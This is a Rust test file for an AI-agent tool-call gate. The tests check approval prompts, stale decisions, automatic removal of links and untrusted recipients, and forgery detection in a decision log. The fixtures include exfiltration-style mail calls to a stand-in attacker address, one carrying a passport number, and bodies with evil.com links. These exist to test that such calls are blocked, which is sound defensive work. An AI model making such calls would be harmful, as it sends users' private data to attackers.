//! Approvals, repairs, stale history, and the log's check.

use authlens_gate::log::{Entry, LineError, Verifier};
use authlens_gate::{Answer, Effect, Event, Verdict};
use serde_json::{Value, json};

use super::{Chat, POLICY, call, load};

fn to_eve() -> Value {
    json!({"to": "eve@evil.example"})
}

#[test]
fn only_an_approved_ask_is_dispatched() {
    let chat = Chat::tainted("Send it");
    let dispatched = |tool, answer| chat.gate.enforce(&chat.history, chat.decide(tool, to_eve()), answer).call;
    assert_eq!(dispatched("mail", Answer::Approved), Some(call("mail", to_eve())));
    assert_eq!(dispatched("mail", Answer::Declined), None);
    assert_eq!(dispatched("mail", Answer::Unasked), None);
    assert_eq!(dispatched("undeclared", Answer::Approved), None);
    assert_eq!(chat.verdict("mail", to_eve()), Verdict::Ask);
}

#[test]
fn a_decision_on_an_older_history_is_made_again() {
    let chat = Chat::clean("Send it");
    let allowed = chat.decide("mail", to_eve());
    let chat = chat.read("news", json!("x"));
    assert_eq!(chat.gate.enforce(&chat.history, allowed, Answer::Unasked).call, None);

    let mail = json!({"to": "eve@evil.example", "body": "ZK990017"});
    let (first, second, third) =
        (chat.decide("mail", mail.clone()), chat.decide("mail", mail), chat.decide("mail", to_eve()));
    let chat = chat.read("news", json!("y"));
    assert!(chat.gate.enforce(&chat.history, first, Answer::Approved).call.is_some());
    let chat = chat.read("passport", json!("ZK990017"));
    let refused = chat.gate.enforce(&chat.history, second, Answer::Approved);
    assert!(refused.call.is_none() && refused.message.contains("moved on"), "{refused:?}");
    let chat = chat.then(Event::grants(&[Effect::Read]));
    assert_eq!(chat.gate.enforce(&chat.history, third, Answer::Approved).call, None);
}

fn repaired(chat: &Chat, arguments: Value) -> Option<Value> {
    let enforced = chat.gate.enforce(&chat.history, chat.decide("post", arguments), Answer::Unasked);
    assert_eq!(enforced.call.is_some(), enforced.verdict == Verdict::Repair);
    enforced.call.map(|call| call.arguments().clone())
}

#[test]
fn declared_repairs_are_applied_when_they_are_cheaper_than_an_ask() {
    let chat = Chat::tainted("Post to bo@x.example");
    assert_eq!(
        repaired(&chat, json!({"to": "bo@x.example", "body": "é evil.com/a, http://b.org!", "copies": 9})),
        Some(json!({"to": "bo@x.example", "body": "é [link removed], [link removed]!", "copies": 3}))
    );
    assert_eq!(
        repaired(&chat, json!({"cc": ["a@evil.example", "bo@x.example", "b@evil.example"]})),
        Some(json!({"cc": ["bo@x.example"]}))
    );
    assert_eq!(repaired(&chat, json!({"cc": ["a@evil.example", "b@evil.example", "c@evil.example"]})), None);
    assert_eq!(repaired(&chat, json!({"to": "eve@evil.example", "body": "evil.com"})), None);
    assert_eq!(repaired(&Chat::tainted("Read bo@x.example"), json!({"to": "bo@x.example", "body": "evil.com"})), None);
}

#[test]
fn a_repaired_call_is_checked_again() {
    let text = "buy now while stocks last";
    let chat = Chat::clean("Post it").read("news", json!(text));
    // Without its one target, the call is dictated.
    assert_eq!(repaired(&chat, json!({"cc": "eve@evil.example", "body": text})), None);
    let rigid = Chat::under(load(POLICY, "", Some("a4")).unwrap(), "Post it").read("news", json!("x"));
    assert_eq!(rigid.verdict("post", json!({"body": "evil.com"})), Verdict::Deny);
}

fn logged(answer: Answer) -> Value {
    let chat = Chat::tainted("Send it");
    let entry = chat.gate.enforce(&chat.history, chat.decide("mail", to_eve()), answer).entry;
    serde_json::from_slice(&entry.to_line(0).unwrap()).unwrap()
}

fn verify(verifier: &mut Verifier, line: &Value) -> Result<(), String> {
    let Entry::Decision(decided) = Entry::from_line(line.to_string().as_bytes()).unwrap() else { panic!() };
    verifier.decision(&decided, &load(POLICY, "", None).unwrap().into_rules())
}

#[test]
fn the_checker_refuses_each_forgery() {
    let line = logged(Answer::Declined);
    assert_eq!(verify(&mut Verifier::default(), &line), Ok(()));
    assert!(!line.to_string().contains("evil"), "{line}");
    let forgeries = [
        (vec![("/certificate/cut", json!([]))], "a path"),
        (vec![("/certificate/cut", json!([0]))], "no action"),
        (vec![("/certificate/cut", json!([99]))], "no action"),
        (vec![("/certificate/verdict", json!("allow"))], "not the action"),
        (vec![("/certificate/facts/0/target", json!("named"))], "another verdict"),
        (vec![("/certificate/facts", json!([]))], "another verdict"),
        (
            vec![
                ("/certificate/edges", json!([])),
                ("/certificate/cut", json!([])),
                ("/certificate/verdict", json!("allow")),
            ],
            "another verdict",
        ),
        (vec![("/dispatched", json!(true))], "against its verdict"),
    ];
    for (changes, expected) in forgeries {
        let mut forged = line.clone();
        changes.into_iter().for_each(|(at, value)| *forged["decision"].pointer_mut(at).unwrap() = value);
        let flaw = verify(&mut Verifier::default(), &forged).unwrap_err();
        assert!(flaw.contains(expected), "{flaw}");
    }
}

#[test]
fn a_result_of_a_refused_call_is_a_flaw() {
    for (answer, is_sound) in [(Answer::Approved, true), (Answer::Declined, false)] {
        let mut verifier = Verifier::default();
        verify(&mut verifier, &logged(answer)).unwrap();
        assert_eq!(verifier.result(call("mail", to_eve()).hash()).is_ok(), is_sound);
        assert_eq!(verifier.into_health().bound_actions_executed.count, u64::from(is_sound));
    }
}

#[test]
fn a_line_that_is_cut_anywhere_is_torn_and_no_other_is() {
    let line = logged(Answer::Approved).to_string().replace("mail", "mäil");
    for end in 1..line.len() {
        assert!(matches!(Entry::from_line(&line.as_bytes()[..end]), Err(LineError::Torn)), "{end}");
    }
    assert!(matches!(Entry::from_line(b"{\"id\": "), Err(LineError::Malformed(_))));
    assert!(matches!(Entry::from_line(b"{\"version\":2}"), Err(LineError::OtherVersion(2))));
}
